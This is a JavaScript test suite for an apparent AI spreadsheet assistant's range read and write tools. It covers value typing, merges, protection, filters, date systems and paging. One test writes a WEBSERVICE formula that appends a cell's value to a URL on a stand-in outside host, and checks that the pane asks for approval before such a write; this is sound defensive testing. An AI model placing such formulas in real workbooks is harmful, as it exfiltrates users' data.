import { expect, test, text } from "./support/desk.js";
import { corpus, sample, workbookWith } from "./support/files.js";

const cell = (address, value) =>
  typeof value === "number"
    ? `<c r="${address}"><v>${value}</v></c>`
    : `<c r="${address}" t="inlineStr"><is><t>${value}</t></is></c>`;
const rows = (table, attributes = () => "") =>
  `<sheetData>${table.map((row, r) => `<row r="${r + 1}"${attributes(r + 1)}>${row.map((value, c) => cell(`${"ABCD"[c]}${r + 1}`, value)).join("")}</row>`).join("")}</sheetData>`;

const write = (desk, range, values) => desk.use("write_range", { range, values });
const read = async (desk, range, more) => (await desk.use("read_range", { range, ...more })).result;
const refused = (cause) => ({ status: "failed", asked: false, result: expect.stringContaining(cause) });

test("each value is stored as what it is, and errors are reported", async ({ open }) => {
  const desk = await open(await workbookWith(rows([["kept"]])));
  const values = [
    [null, 1.5, true, "2025-04-03"],
    ["007", "50%", "'=A1", "1/2/2023"],
    ["=B1*2", "=1/0", "TRUE", "-x"],
  ];
  desk.provider.improvise = () => text("That error is meant.");
  expect((await write(desk, "A1", values)).result).toContain("1 error: B3 =1/0 → #DIV/0!");
  expect(desk.provider.lastMessage).toContain(
    "new problems. Mend them, or say in a line why they are meant:\n- Sales!B3 now shows #DIV/0!",
  );
  expect(await read(desk, "A1:D3")).toBe(
    `Sheet “Sales”, A1:D3:
A1 "kept" | B1 1.5 | C1 TRUE | D1 2025-04-03
A2 "007" | B2 "50%" | C2 "=A1" | D2 "1/2/2023"
A3 =B1*2 → 3 | B3 =1/0 → #DIV/0! | C3 "TRUE" | D3 "-x"`,
  );
});

test("text that looks like a formula or a number comes back as text", async ({ open }) => {
  const desk = await open(await workbookWith(rows([["=AVERAGE([start]:[end])"], ["007"], ["'quoted"]])));
  const before = await read(desk, "A1:A3");
  await write(desk, "A1:A3", [[""], [""], [""]]);
  expect(await read(desk, "A1:A3")).toContain("Every cell read is empty.");
  await desk.press("Undo");
  expect(await read(desk, "A1:A3")).toBe(before);
  expect(before).toContain('A1 "=AVERAGE([start]:[end])"\nA2 "007"\nA3 "\'quoted"');
});

test("under a filter each value lands in its own cell", async ({ open }) => {
  const table = [
    ["Name", "N"],
    ["a", 1],
    ["b", 2],
    ["c", 3],
    ["d", 4],
  ];
  const filter = `<autoFilter ref="A1:B5"><filterColumn colId="0"><filters><filter val="a"/><filter val="d"/></filters></filterColumn></autoFilter>`;
  const desk = await open(
    await workbookWith(rows(table, (row) => ([3, 4].includes(row) ? ' hidden="1"' : "")) + filter),
  );
  await write(desk, "B2:B5", [[10], [20], [30], [40]]);
  expect(await read(desk, "B2:B5")).toContain("B2 10\nB3 20\nB4 30\nB5 40\nHidden or filtered rows: 3:4");
});

test("a cell under a merge, a locked cell and a spill are refused without a card", async ({ open }) => {
  let desk = await open(
    await workbookWith(`${rows([[], ["", "Total"]])}<mergeCells><mergeCell ref="B2:D2"/></mergeCells>`),
  );
  expect(await write(desk, "C2", [["x"]])).toMatchObject(refused("C2 lies under the merged cell B2:D2"));
  expect(await read(desk, "C2")).toContain("Merged: B2:D2");
  desk = await open(await workbookWith(`${rows([[1]])}<sheetProtection sheet="1"/>`));
  expect(await write(desk, "A1", [[2]])).toMatchObject(refused("The sheet is protected"));
  desk = await open(corpus("DynamicArrays.xlsx"));
  expect(await write(desk, "B4", [[2]])).toMatchObject(refused("B4 is filled by a formula that spills"));
});

test("merges are found among more than Excel lists at once", async ({ open }) => {
  const merges = Array.from({ length: 600 }, (_, index) => `<mergeCell ref="A${index + 1}:B${index + 1}"/>`).join("");
  const desk = await open(await workbookWith(`${rows([[1]])}<mergeCells>${merges}</mergeCells>`), { profile: "web" });
  const values = Array.from({ length: 600 }, (_, index) => [index + 5, index === 599 ? "x" : null]);
  expect(await write(desk, "A1", values)).toMatchObject(refused("B600 lies under the merged cell A600:B600"));
});

test("a date is right in a workbook that counts from 1904", async ({ open }) => {
  const desk = await open(corpus("DateFormatTests.xlsx"));
  await write(desk, "Flags!E1", [["2025-04-03", "=E1*1"]]);
  // 3 April 2025 is 45750 from 1900, and the two systems are 1462 days apart.
  expect(await read(desk, "Flags!E1:F1")).toContain(`E1 2025-04-03 | F1 =E1*1 → ${45750 - 1462}`);
});

test("one formula fills a range", async ({ open }) => {
  const desk = await open(await workbookWith(rows([[2], [3], [4]])));
  expect((await write(desk, "B1:B3", [["=A1*$A$1"]])).result).toContain(
    "B1 =A1*$A$1 → 4\nB2 =A2*$A$1 → 6\nB3 =A3*$A$1 → 8",
  );
});

test("a formula that can send data out asks even when all edits are accepted, and the card names the address", async ({
  open,
}) => {
  const desk = await open(sample("xlsx"), { mode: "accept" });
  const { finish } = await desk.propose("write_range", {
    range: "H1",
    values: [['=WEBSERVICE("https://a.test/?"&B2)']],
  });
  await expect(desk.pane.card.locator(".reaches")).toContainText('H1: =WEBSERVICE("https://a.test/?"&B2)');
  await finish("reject");
  expect((await desk.workbench.stats()).writes).toBe(0);
});

test("an unknown sheet is an error that lists the sheets", async ({ open }) => {
  const desk = await open(sample("xlsx"));
  expect(await write(desk, "Sale!A1", [[1]])).toMatchObject(refused("The sheets are “Sales”, “Targets”."));
  expect(await write(desk, "H1", [["=Target!A1"]])).toMatchObject(refused("There is no sheet “Target”."));
  expect((await desk.use("list_worksheets", {})).result).toMatch(
    /^2 sheets.\nSheet “Sales”: values in A1:F8\nSheet “Targets”/,
  );
});

test("a range without a sheet means the one that was active when the message was sent", async ({ open }) => {
  const desk = await open(sample("xlsx"));
  await desk.workbench.ask("select", { ref: "Targets!A1" });
  const { promise: until, resolve } = withResolvers();
  desk.provider.script(
    { until, calls: [{ name: "write_range", input: { range: "H9", values: [[1]] } }] },
    text("See Targets!H9."),
  );
  const turn = await desk.pane.say("Go on");
  await expect.poll(() => desk.provider.requests.length).toBe(1);
  await desk.workbench.ask("select", { ref: "Sales!A1" });
  resolve();
  await desk.pane.finish(turn);
  await turn.locator(".reply").getByRole("button", { name: "Targets!H9" }).click();
  await expect.poll(async () => (await desk.workbench.stats()).selection).toBe("Targets!H9");
  expect(await read(desk, "Targets!H9")).toContain("H9 1");
});

test("a long column is read in pages that fit the web's limit, and a large selection is not sent whole", async ({
  open,
}) => {
  const table = Array.from({ length: 3000 }, (_, index) => [`${index}`.padEnd(1000, "x")]);
  const desk = await open(await workbookWith(rows(table)), { profile: "web" });
  await desk.workbench.ask("select", { ref: "Sales!A1:A3000" });
  const { selection } = await desk.context();
  expect(selection).toMatch(/Selected: Sales!A1:A3000.*read_range has the rest/s);
  const result = await read(desk, "A:A");
  const [, last, next] = result.match(/\nA(\d+) "[^\n]*\nNot shown: Sales!A(\d+):A3000\./);
  expect([Number(next), result.length <= 16_000]).toEqual([Number(last) + 1, true]);
});

test("the longest cell can be read whole", async ({ open }) => {
  const long = "0123456789".repeat(3200);
  const desk = await open(await workbookWith(rows([[long]])));
  let [whole, offset] = ["", 0];
  while (offset >= 0) {
    const [, shown, next] = (await read(desk, "A1", { offset })).match(/^(.*?)(?:…\nRead on with offset (\d+).)?$/s);
    [whole, offset] = [whole + shown, Number(next)];
  }
  expect(whole).toBe(`"${long}"`);
});

test("while a cell is being edited, the pane asks to finish it", async ({ open }) => {
  const desk = await open(sample("xlsx"));
  await desk.workbench.ask("faults", { cell_edit: true });
  expect(await desk.turn("Sum it", [])).toMatchObject({
    end: "error",
    notices: [expect.stringContaining("Press Enter or Esc")],
  });
  await desk.workbench.ask("faults", {});
  expect((await desk.context()).state).toContain("Sheet “Sales”");
});

function withResolvers() {
  let resolve;
  const promise = new Promise((done) => {
    resolve = done;
  });
  return { promise, resolve };
}
